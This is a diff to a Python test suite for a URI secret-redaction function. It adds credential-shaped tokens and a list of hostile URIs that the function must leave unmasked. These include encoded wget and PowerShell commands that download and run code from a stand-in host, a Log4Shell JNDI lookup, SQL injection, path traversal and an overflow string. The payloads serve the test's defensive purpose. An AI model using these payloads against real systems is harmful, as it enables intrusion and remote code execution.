@@ -1,3 +1,5 @@
+from base64 import b64encode
+
 import pyarrow as pa
 import pytest
 
@@ -40,6 +42,11 @@ WITH_SECRETS = [
     "/(S({}))/default.aspx",
     "/reset-password/{}",
     "/api/token/{}/items",
+    "/feed?u={}&page=2",
+    "/feed?{}",
+    "/go?next=%2Ffeed%3Fu%3D{}%26page%3D2",
+    "/share/{}/report.pdf",
+    "http://a.example/{}",
     "(&(uid=ann)(userPassword={})(ou=staff))",
 ]
 WITHOUT = [
@@ -53,6 +60,19 @@ WITHOUT = [
     "mailto:ann@a.example",
     "http://a.example:8080/mail/ann@b.example",
     "(&(objectClass=user)(ms-Mcs-AdmPwd=*))",
+    "/x.php?c=d2dldCBodHRwOi8vMTkyLjAuMi43L2EuczsgY2htb2QgK3ggYS5z",  # a command in Base64
+    "/x.php?c=SQBFAFgAIAAoAE4AZQB3AC0ATwBiAGoAZQBjAHQAIABOAGUAdAAuAFcAZQBiAEMAbABpAGUAbgB0ACkA",  # and in UTF-16
+    "/x.php?c=756e696f6e2073656c65637420312c322c332c34",
+    "/x.jsp?state=rO0ABXNyABFqYXZhLnV0aWwuSGFzaFNldLpEhZWWuLc0AwAAeHB3DA",  # a Java object
+    "/?x=${jndi:ldap://192.0.2.7:1389/Zq7hunter2Xw9Lm4Pk8Rt6Yb3}",
+    "/view?page=..%2F..%2F..%2F..%2Fwindows%2Fwin.ini",
+    "/item?id=1+AND+4821+IN+SELECT+0x71786b7a71+FROM+dual",
+    "/cgi?name=" + "A" * 300,
+    "/rest/GetCustomerAccountByName?report=quarterly-sales-2024-emea_final",
+    "/drop/Zq7hunter2Xw9Lm4Pk8Rt6Yb3Nc5Vd1Gf.exe",
+    "/samples/9e107d9d372bb6826bd81d3542a419d6?md5=9e107d9d372bb6826bd81d3542a419d6",
+    "/orders/3f2504e0-4f89-41d3-9a0c-0305e82c3301",
+    "http://Zq7hunter2Xw9Lm4Pk8Rt6Yb3Nc5Vd1Gf/",
     "",
 ]
 
@@ -68,6 +88,24 @@ def test_a_password_may_hold_separators_and_a_token_may_stand_anywhere():
     assert redacted_uri("ftp://ann:p@ss@a.example/") == "ftp://ann:***@a.example/"
     assert redacted_uri("/x/eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2ln?a=1") == "/x/***?a=1"
     assert redacted_uri(f"/clone?x=ghp_{SECRET}&a=1") == "/clone?x=***&a=1"
+
+
+@pytest.mark.parametrize(
+    "token",
+    [
+        "9e107d9d372bb6826bd81d3542a419d6",
+        "AKIA" + "EXAMPLEEXAMPLE00",
+        "sk-proj-" + "example_Example_example_1",
+        "wJal%2BXUtn7FEMI%2FK7MDxNG%2FbPxRfiCY4q%3D%3D",
+        "k3j9x0q2m8v5b1n7c4z6w8r2",
+        b64encode(b"ann:hunter2-and-more").decode(),
+        b64encode(b'{"user": "ann", "password": "hunter2"}').decode(),
+        "eyJhbGciOiJkaXIifQ..48V1_ALb6US04U3b.5eym8TW_c8SuK0lt.XFBoMYUZodetZdvTiFvSkQ",
+    ],
+)
+def test_a_token_is_known_by_its_shape_under_any_name(token):
+    uris = pa.array([f"/a?x={token}&y=1", f"/api/{token}/items"])
+    assert redacted_uris(uris).to_pylist() == ["/a?x=***&y=1", "/api/***/items"]
 
 
 @pytest.mark.parametrize("uri", WITHOUT)
